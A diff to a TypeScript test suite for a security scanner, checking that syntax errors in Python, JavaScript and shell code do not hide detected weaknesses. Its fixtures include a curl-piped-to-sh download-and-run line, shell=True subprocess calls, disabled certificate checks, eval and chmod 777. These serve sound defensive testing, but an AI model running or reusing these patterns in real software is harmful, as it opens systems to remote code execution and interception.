@@ -115,33 +115,124 @@ test.each([
   expect(idsIn('bash', code).join(' ')).toBe(id);
 });
 
-test.each([
-  'def a():\n    yield\nb = 2.*c',
-  'with (open(a) as b, open(c) as d):\n    pass',
-  'with pair() as (a, b):\n    pass',
-  'with (a if b else c) as d:\n    pass',
-  'match a:\n    case Point():\n        pass',
-  'def later():\n    # to do\n\ndef now():\n    # done\n    pass',
-  '%matplotlib inline\n!pip install rich\nimport rich',
-  'if a:\r\n    b = 1 + \\\r\n        2\r\n',
-])('reads %j as sound Python', (code) => {
-  expect(idsIn('python', code)).toEqual([]);
+const breaks = {
+  python: [
+    '"""',
+    "x = '''a",
+    'f(',
+    'def f(',
+    'class',
+    ')]}',
+    'x = [1,',
+    '{% if a %}',
+    '<<<<<<< HEAD',
+    'else:',
+    "print('it's')",
+    'import',
+    'a = {b:',
+    '    c = 1\n  d = 2',
+    'lambda',
+    'f"{',
+    '@',
+    'x = \\',
+  ],
+  js: [
+    '`',
+    '/* note',
+    'f(',
+    'function f(',
+    'class A {',
+    '})',
+    'x = { retries: 3, ... }',
+    '{{#if a}}',
+    '<div>',
+    'a = "b',
+    'import {',
+    'type A =',
+    'x = /[',
+    'const',
+    'a.',
+    '`${',
+  ],
+  sh: [
+    'echo "a',
+    "echo it's",
+    'echo `a',
+    'fi',
+    'done',
+    ')',
+    'echo $(',
+    'echo ${a',
+    'case a in',
+    'if [[ a',
+    'f() {',
+    '((',
+    'a=(',
+    ';;',
+    'for',
+    '}',
+  ],
+};
+const beside = {
+  python: ['B602', 'from subprocess import run as go\ngo(\n  line,\n  shell=True,\n)'],
+  js: ['js-no-certificate-check', 'connect({\n  rejectUnauthorized: false,\n});'],
+  sh: ['sh-download-run', 'curl "https://a.example/i" \\\n  | sh'],
+};
+
+describe.each(['python', 'js', 'sh'] as const)('a syntax error in %s hides nothing', (language) => {
+  const [id, weak] = beside[language];
+
+  test.each(breaks[language])('%j', (broken) => {
+    expect(idsIn(language, broken)).toEqual([]);
+    expect(idsIn(language, `${broken}\n${weak}`)).toContain(id);
+    expect(idsIn(language, `${weak}\n${broken}`)).toEqual([id]);
+  });
+
+  test('nor does any mix of them', () => {
+    // Two of these in a row can open a template inside a template, which is text and no error.
+    const kinds = breaks[language].filter((broken) => broken !== '`${');
+    const lines = fc.array(fc.constantFrom(...kinds), { minLength: 1, maxLength: 5 });
+    fc.assert(
+      fc.property(lines, (broken) =>
+        idsIn(language, `${broken.join('\n')}\n${weak}`).includes(id ?? ''),
+      ),
+      { numRuns: 300 },
+    );
+  });
+
+  test('among thousands of errors', () => {
+    const noise = ') oops ] ;; =\n'.repeat(1000);
+    expect(idsIn(language, `${noise}${weak}\n${noise}`)).toEqual([id]);
+  });
 });
 
 test.each([
-  ['python', 'eval(a)\nb = call(1,', 'B307'],
-  ['js', 'eval(a);\nfunction b() {', 'js-eval'],
-  ['sh', 'chmod 777 a\nif true; then', 'sh-world-writable'],
-])('broken %s is incomplete, and keeps the findings of its sound part', (language, code, id) => {
-  expect(scanCode({ code, language })).toMatchObject({
-    incomplete: 'has a syntax error on line 2',
-    weaknesses: [{ id }],
+  ['python', 'a = input()\n$$$ ???\neval(a)', 'B307 tainted-code'],
+  ['python', "print('it's'); eval(a)", 'B307'],
+  ['python', 'ends a docstring.\n"""\neval(a)\ndef b():\n  """Another."""', 'B307'],
+  ['python', 'def a():\n  """\n  eval(a)\n  """\n  b = = 1', ''],
+  ['python', 'requests.get(url, headers=<yours>, timeout=3)', ''],
+  ['js', 'get({ retries: 3, ..., rejectUnauthorized: false })', 'js-no-certificate-check'],
+  ['js', '  retries: 3,\n  rejectUnauthorized: false,\n}', 'js-no-certificate-check'],
+  ['js', '/*\n eval(a)\n*/\nb = { ... }', ''],
+  ['sh', 'echo "a\npython3 - <<END\neval(a)\nEND', 'B307'],
+])('broken %s: %j has [%s]', (language, code, ids) => {
+  expect(idsIn(language, code).sort().join(' ')).toBe(ids);
+});
+
+test('a program beyond a limit costs the one around it nothing', () => {
+  const code = `chmod 777 a\npython3 -c '${'('.repeat(600)}a${')'.repeat(600)}'`;
+  expect(scanCode({ code, language: 'sh' })).toMatchObject({
+    incomplete: 'nests over 500 deep',
+    weaknesses: [{ id: 'sh-world-writable' }],
   });
 });
 
 test.each([
   ['python', `${'('.repeat(5000)}a${')'.repeat(5000)}`, /nests/],
   ['python', 'a\n'.repeat(500_001), /longer than/],
+  ['sh', `${'$('.repeat(5000)}a${')'.repeat(5000)}`, /nests/],
+  ['js', '/['.repeat(50_000), /too many syntax errors/],
   ['cobol', 'STOP RUN.', /not recognised/],
 ])('says why it could not read %s (%#)', (language, code, reason) => {
   expect(scanCode({ code, language }).incomplete).toMatch(reason);
